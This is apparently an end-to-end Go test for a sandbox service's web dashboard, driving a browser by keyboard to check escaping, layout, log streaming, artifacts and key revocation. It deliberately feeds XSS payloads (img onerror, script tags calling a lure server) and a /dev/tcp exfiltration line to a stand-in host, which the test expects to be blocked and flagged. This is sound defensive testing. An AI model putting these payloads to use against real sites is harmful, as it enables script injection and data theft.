package e2e

import (
	"archive/zip"
	"flag"
	"fmt"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"strings"
	"sync/atomic"
	"syscall"
	"testing"

	"cordon/internal/api"
	"cordon/internal/check/settings"
	"cordon/internal/sandbox/policy"
	"cordon/internal/testbed"
)

var shotFolder = flag.String("shots", "", "save the dashboard's screenshots in this folder")

// viewer uses the dashboard by keyboard alone.
type viewer struct {
	*testbed.Chromium
	t *testing.T
}

// sees waits until an element that matches has a text.
func (v viewer) sees(selector, text string) {
	v.t.Helper()
	v.Await(fmt.Sprintf(`[...document.querySelectorAll(%q)].some(e => e.checkVisibility() && e.textContent.includes(%q))`, selector, text))
}

// uses tabs to the control that has a text, and presses Enter.
func (v viewer) uses(text string) {
	v.t.Helper()
	v.sees("a, button, summary", text)
	for range 200 {
		if v.Eval(fmt.Sprintf(`document.activeElement.matches('a, button, summary') && document.activeElement.innerText.includes(%q)`, text)) == true {
			v.Press("Enter")
			return
		}
		v.Press("Tab")
	}
	v.t.Fatalf("the keyboard does not reach %q", text)
}

func (v viewer) signsIn(key string) {
	v.t.Helper()
	v.Await(`document.activeElement.type == 'password'`)
	v.Type(key)
	v.Press("Enter")
}

// inspects fails if a stranger's text has become an element, reorders the page, or widens it.
func (v viewer) inspects(name string) {
	v.t.Helper()
	for _, screen := range []struct {
		width  int
		scheme string
	}{{360, "dark"}, {1100, "light"}} {
		v.Screen(screen.width, 900, screen.scheme)
		equal(v.t, name+": stray elements, controls in the text, and spill", v.Eval(`[document, document.querySelector('iframe')?.contentDocument].flatMap(d => !d ? [] : [
			...[...d.querySelectorAll('main img, main script, a:not([href^="#/"])')].map(e => e.outerHTML),
			...(d.title + d.body.textContent).match(/[\u202e\x1b]/g) ?? [],
			...d.documentElement.scrollWidth > d.documentElement.clientWidth ? ['spill'] : [],
		])`), []any{})
		if *shotFolder != "" {
			v.Eval(`new Promise(drawn => setTimeout(drawn, 300))`)
			testbed.Must(v.t, os.WriteFile(filepath.Join(*shotFolder, name+"-"+screen.scheme+".png"), v.Screenshot(), 0o644))
		}
	}
}

func TestDashboard(t *testing.T) {
	w := world(t)
	var lured atomic.Int32
	lure := httptest.NewServer(http.HandlerFunc(func(http.ResponseWriter, *http.Request) { lured.Add(1) }))
	defer lure.Close()
	markup := `"><img src=` + lure.URL + ` onerror=alert(1)><script>alert(1)</script>`
	const joined = "\U0001f468\u200d\U0001f469\u200d\U0001f467 \u0645\u06cc\u200c\u0631\u0648\u0645"
	hostile := markup + "\u202e" + strings.Repeat("w", 100)
	d := startDaemon(w, &http.Transport{})
	keyFor := func(name string, scopes ...api.Scope) string {
		made, err := d.CreateKey(t.Context(), api.CreateKey{Name: name, Scopes: scopes})
		testbed.Must(t, err)
		return made.Secret
	}
	queue := func(req api.CreateCheck) string {
		req.NoAudit = true
		made, err := d.CreateCheck(t.Context(), req)
		testbed.Must(t, err)
		return made.ID
	}
	testbed.Contains(t, d.sendAs("", "GET /", "").Header.Get("Content-Security-Policy"), "default-src 'none'", "frame-ancestors 'none'") //nolint:bodyclose // With the test.

	v := viewer{testbed.NewChromium(t), t}
	v.Open(d.url)
	v.signsIn("wrong")
	v.sees("[role=alert]", "does not know this key")
	v.inspects("sign-in")
	v.signsIn(keyFor("reviewer", api.ScopeRead, api.ScopeChecks, api.ScopePrivateNetwork))
	v.sees("main", "No checks yet")
	v.sees("main code", "CORDON_URL="+d.url+" CORDON_API_KEY=")

	// A check that is running: 8 MiB of output, and then a last line.
	repo := testbed.NewRepo(t, filepath.Join(w.Dir, "<img src=x onerror=alert(1)>\u202e"+strings.Repeat("w", 100)+"Étude"), files{"README": "nothing\n"})
	repo.OpenPR("7", files{
		"say":    hostile + "\x1b[2J\n" + joined + "\n",
		".envrc": "true\n", "a/same.html": "a", "b/same.html": "bb",
		"a.test.js": fmt.Sprintf("require('node:test')(%q, () => { fs = require('fs'); fs.writeFileSync('<img src=x>.html', 'kept'); throw new Error(%[1]q) })", hostile),
	})
	queue(api.CreateCheck{Target: repo.Dir, PR: 7, Settings: settings.Settings{Test: new(`yes "$(seq -s ' ' 200)" | head -c 8M; echo; cat say; while sleep .2; do echo -n 'more '; echo; done`), Env: map[string]string{"A": "secret"}}})
	v.sees("td", "running")
	v.uses("<img src=x")
	v.sees(".stage pre", markup)
	v.Await(`document.querySelector('.stage[open] pre').textContent.includes('` + joined + `')`)
	v.sees(".stage", "only the end of the log")
	equal(t, "the page keeps little of the log", []any{v.Heap() < 4<<20, v.Eval(`document.body.textContent.length < 200000`)}, []any{true, true})
	equal(t, "a selection while the log grows", v.Eval(`getSelection().selectAllChildren(document.querySelector('.stage[open] pre'))
		new Promise(resolve => { const had = getSelection().toString(); setTimeout(() => resolve(had != '' && had == getSelection().toString()), 3500) })`), true)
	v.Eval(`getSelection().removeAllRanges()`)
	v.inspects("running")
	running := v.Eval(`location.hash`).(string)
	v.uses("Workers")
	v.sees("td", "1 of 2")
	v.inspects("workers")
	v.uses(filepath.Base(running))
	v.uses("Cancel")
	v.sees("main", "There is no report: the check was canceled")
	v.sees(".stage .badge", "canceled")
	v.uses("Run again")
	v.Await(fmt.Sprintf(`location.hash != %q`, running))
	v.uses("Cancel")
	v.sees("[role=status]", "canceled")

	// A check that has failed, opened by its address.
	failed := queue(api.CreateCheck{Target: repo.Dir, PR: 7, Settings: settings.Settings{Test: new("node --test # " + hostile), Artifacts: []string{"**/*.html"}}})
	_, err := d.FollowCheck(t.Context(), failed, false, func(api.CheckEvent) error { return nil })
	testbed.Must(t, err)
	v.Open(d.url + "/#/checks/" + failed)
	v.sees(".stage pre", markup)
	const frame = `document.querySelector('iframe')`
	v.Await(fmt.Sprintf(`%s.contentDocument.body.innerText.includes(%q) && %[1]s.offsetHeight >= %[1]s.contentDocument.body.offsetHeight`, frame, markup))
	equal(t, "the report's style, and its frame's rights", v.Eval(`[getComputedStyle(`+frame+`.contentDocument.querySelector('main')).display, `+frame+`.sandbox.value]`), []any{"grid", "allow-same-origin"})
	v.inspects("failed")
	v.SaveTo(w.Dir)
	v.uses("<img src=x>.html")
	waitUntil(t, "the artifact is saved", func() bool {
		saved, _ := filepath.Glob(filepath.Join(w.Dir, "*img src=x*.html"))
		return len(saved) == 1 && textOf(t, saved[0]) == "kept"
	})

	v.sees(".artifacts tr", "b/same.html2 B")
	v.uses("b/same.html")
	v.uses("Download all")
	waitUntil(t, "a namesake and the archive are saved", func() bool {
		archive, err := zip.OpenReader(filepath.Join(w.Dir, failed+"-artifacts.zip"))
		_, missing := os.Stat(filepath.Join(w.Dir, "b-same.html"))
		return err == nil && len(archive.File) == 3 && archive.Close() == nil && missing == nil
	})

	// A log and a download that fail.
	v.Eval(`window.realFetch = fetch; fetch = (path, options) => /logs|artifact\?/.test(path) ? Promise.reject(new TypeError()) : realFetch(path, options); location.hash = '#/workers'`)
	v.sees("h1", "Workers")
	v.Eval(`history.back()`)
	v.sees(".stage", "did not arrive whole")
	v.uses("a/same.html")
	v.Await(`[...document.querySelectorAll('[role=alert]')].some(e => e.textContent.includes('same.html') && e.getBoundingClientRect().top >= 0 && e.getBoundingClientRect().top < innerHeight)`)
	v.Eval(`fetch = realFetch; 0`)
	v.uses("Try again")
	v.sees(".stage pre", markup)

	var last string
	for range 50 {
		last = queue(api.CreateCheck{Target: filepath.Join(w.Dir, "missing", hostile), Head: hostile})
	}
	v.Open(d.url + "/#/checks/" + last)
	v.sees(".notice", "There is no report")
	v.inspects("error")
	v.uses("Checks")
	v.Await(`document.querySelectorAll('tbody tr').length == 50`)
	v.uses("Older")
	v.Await(`document.querySelectorAll('tbody tr').length == 3`)
	v.inspects("checks")
	shows := func(badges string) {
		t.Helper()
		v.Await(fmt.Sprintf(`[...document.querySelectorAll('td .badge')].map(e => e.innerText).join() == %q`, badges))
	}
	v.uses("Broken")
	shows("broken,hidden-code,auto-run")
	v.Eval(`document.querySelector('[type=search]').focus()`)
	v.Type("éTUDE#7")
	v.uses("Canceled")
	shows("canceled,canceled")
	equal(t, "what was typed", v.Eval(`document.querySelector('[type=search]').value`), "éTUDE#7")
	v.uses("Errors")
	v.sees("main", "No check matches")
	v.uses("All")
	shows("broken,hidden-code,auto-run,canceled,canceled")
	v.Eval(`Object.assign(document.querySelector('select'), {value: 'auto-run'}).dispatchEvent(new Event('change'))`)
	shows("broken,hidden-code,auto-run")
	v.inspects("findings")
	v.Eval(`document.querySelector('[type=search]').focus()`)
	v.Type("a&b #c")
	v.Press("Enter")
	v.sees("main", "No check matches")
	v.Open(d.url + "/#/checks/chk_none")
	v.sees("main", "there is no check")

	_, err = d.Create(t.Context(), api.CreateSandbox{Name: "box", Labels: map[string]string{"by": hostile}, Egress: &api.Egress{Mode: policy.Deny}})
	testbed.Must(t, err)
	v.uses("Sandboxes")
	v.sees("td", "box")
	v.inspects("sandboxes")
	_, err = d.Exec(t.Context(), "box", api.Exec{Cmd: "true <>/dev/tcp/exfiltrate.test/80"})
	testbed.Must(t, err)
	_, err = d.Delete(t.Context(), "box")
	testbed.Must(t, err)
	v.uses("Deleted")
	v.sees("td", "deleted")
	v.uses("box")
	v.sees("dd", markup)
	v.sees("tr:has(.bad)", "exfiltrate.test")
	v.inspects("sandbox")

	_, err = d.Keys.Delete(t.Context(), "reviewer")
	testbed.Must(t, err)
	v.sees("[role=alert]", "revoked")
	equal(t, "keys left in the browser", v.Eval(`sessionStorage.length + localStorage.length`), 0.0)
	v.Open(d.url + "/#/checks/" + failed)
	v.signsIn(keyFor("reader", api.ScopeRead))
	v.sees(".stage pre", markup)
	equal(t, "a reader may run it again", v.Eval(`document.body.innerText.includes('Run again')`), false)

	v.uses("Checks")
	v.sees("td", "error")
	testbed.Must(t, d.cmd.Process.Signal(syscall.SIGTERM))
	testbed.Must(t, d.cmd.Wait())
	v.sees("#trouble", "cannot be reached")
	v.inspects("down")
	startDaemon(w, &http.Transport{}, "--listen", strings.TrimPrefix(d.url, "http://"))
	v.Await(`!document.querySelector('#trouble').innerText`)

	equal(t, "complaints, and requests to the lure", []any{v.Complaints, lured.Load()}, []any{[]string(nil), int32(0)})
	equal(t, "the policy stops markup", v.Eval(`try { document.body.innerHTML = 'x' } catch (error) { error.name }`), "TypeError")
	v.Eval(`0`)
	equal(t, "and complains", len(v.Complaints) > 0, true)
}
